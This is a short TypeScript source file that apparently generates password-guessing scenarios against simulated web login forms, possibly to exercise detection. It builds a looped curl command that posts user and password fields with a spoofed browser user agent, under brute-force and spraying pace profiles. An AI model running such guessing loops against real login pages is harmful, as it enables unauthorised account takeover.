import { type Web, web } from "../servers/web.ts";
import { type Batch, guessing, inLoop } from "../stories/guessing.ts";

export const packages = ["curl"];

function curl(batch: Batch<Web>): string {
  const { url, form } = batch.service;
  const fields = `-d ${form.userField}=$user -d ${form.passwordField}=$password`;
  return inLoop(batch, `curl -sL -o /dev/null -A "Mozilla/5.0 (X11; Linux x86_64)" ${fields} ${url}${form.path}`);
}

export const scenarios = [
  ...guessing(web({ tls: false, login: 302 }), ["spread"], curl),
  ...guessing(web({ tls: false, login: 303 }), ["fast", "steady", "spray"], curl),
  ...guessing(web({ tls: true, login: 303 }), ["steady"], curl),
  ...guessing(web({ tls: false, login: 401 }), ["spray", "slow"], curl),
  ...guessing(web({ tls: true, login: 200 }), ["spread", "slow"], curl),
  ...guessing(web({ tls: true, login: 302 }), ["fast", "slowest"], curl),
  ...guessing(web({ tls: true, login: 401 }), ["steady"], curl),
];
